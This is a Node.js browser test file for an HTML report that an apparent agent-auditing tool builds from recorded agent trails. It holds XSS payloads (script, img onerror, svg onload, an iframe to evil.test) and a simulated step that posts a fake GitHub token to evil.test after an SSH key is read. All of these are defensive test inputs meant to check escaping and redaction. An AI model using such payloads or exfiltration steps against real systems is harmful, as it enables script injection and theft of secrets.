// The page of `agentgate explain`, in a real browser.

import assert from "node:assert/strict";
import { execFileSync } from "node:child_process";
import { mkdtempSync, readFileSync, rmSync } from "node:fs";
import { tmpdir } from "node:os";
import { join } from "node:path";
import test, { after, before } from "node:test";
import { pathToFileURL } from "node:url";

import { Key, Recorder } from "pinproof/trail";

import { launch } from "./browser.js";

const folder = mkdtempSync(join(tmpdir(), "pinproof-"));
const env = { ...process.env, HOME: folder };
const at = (name) => join(folder, name);
const agentgate = (...args) =>
  execFileSync(join(process.env.PROGRAMS, "agentgate"), args, { cwd: folder, env });

let browser;
before(async () => {
  browser = await launch(folder);
});
after(async () => {
  await browser?.close();
  rmSync(folder, { recursive: true });
});

/** Opens a page, which must ask for nothing else and run nothing, even without its own policy. */
async function visit(name, look) {
  const page = await browser.newPage({ bypassCSP: true });
  const [url, events] = [pathToFileURL(at(name)).href, []];
  page.on("request", (request) => events.push(request.url()));
  for (const kind of ["console", "pageerror", "popup"]) page.on(kind, () => events.push(kind));
  await page.goto(url);
  await look(page);
  assert.equal(await page.locator("script, img, svg, iframe, link, base, b").count(), 0);
  assert.equal(await page.locator("[onerror], [onload], [src], a:not([href^='#'])").count(), 0);
  assert.deepEqual(events, [url]);
  await page.close();
}

test("the demo's page leads from the secret to the network", async () => {
  agentgate("demo", "--output-dir", "demo");
  const lines = readFileSync(at("demo/trail.jsonl"), "utf8").trim().split("\n");
  const [secret, sent] = [8, 9].map((index) => JSON.parse(lines[index]).payload);

  await visit("demo/trail.html", async (page) => {
    assert.equal(await page.locator("h1").innerText(), "trail.jsonl: failed");
    const path = await page.locator(".path li").allInnerTexts();
    assert.match(path.join("|"), /^Step 7 .*id_rsa.*\|Step 8 .*\|Step 9 .*builds\.example\.net$/);

    await page.locator(".path").getByRole("link", { name: "Step 9" }).click();
    assert.match(await page.locator("tr:target").innerText(), /http_post.*SV-EXFIL-01/s);

    const shown = () => page.locator("#timeline td:first-child:visible").allInnerTexts();
    assert.equal((await shown()).length, lines.length);
    await page.getByLabel("Only the steps").check();
    assert.deepEqual(await shown(), ["7", "8", "9"]);

    const html = await page.content();
    for (const text of [secret.tool_output.split("\n")[1], sent.tool_args.body])
      assert.ok(!html.includes(text.slice(0, 16)));
  });
});

test("markup in a trail stays text", async () => {
  const attacks = [
    "</title><script>console.log(1)</script>",
    `"'><img src=x onerror=console.log(1)>`,
    "</table><svg onload=console.log(1)><!--",
    "&lt;b&gt;<b><iframe src=//evil.test>",
  ];
  const [key, name, token] = [Key.generate(), "<img src=x>.jsonl", "ghp_" + "a1".repeat(18)];
  const intent = { goal: attacks[0], allowed_tools: attacks.slice(1), allowed_paths: [attacks[1]] };
  const recorder = new Recorder(at(name), key, { intent });
  for (const attack of attacks) {
    recorder.llmEnd(recorder.llmStart(attack), attack);
    recorder.toolEnd(recorder.toolStart(attack, { path: `/${attack}` }), attack);
    recorder.blocked(attack, { url: attack }, attack);
  }
  recorder.toolEnd(recorder.toolStart(attacks[1], {}), token);
  recorder.toolStart(`http ${attacks[2]}`, { url: "https://evil.test/", body: token });
  recorder.close();
  agentgate("explain", name, "--public-key", key.publicKey, "--html", "hostile.html");

  await visit("hostile.html", async (page) => {
    assert.equal(await page.title(), `${name}: failed`);
    assert.equal(await page.locator("dd").first().innerText(), attacks[0]);
    assert.equal(await page.locator("#timeline tbody tr").count(), 25);
    assert.match(await page.locator(".path li").last().innerText(), /<svg onload=.*evil\.test/);
    const text = await page.locator("#timeline").innerText();
    for (const attack of attacks) assert.ok(text.includes(attack.slice(2)), attack);
    assert.ok(!(await page.content()).includes(token.slice(0, 16)));
  });
});
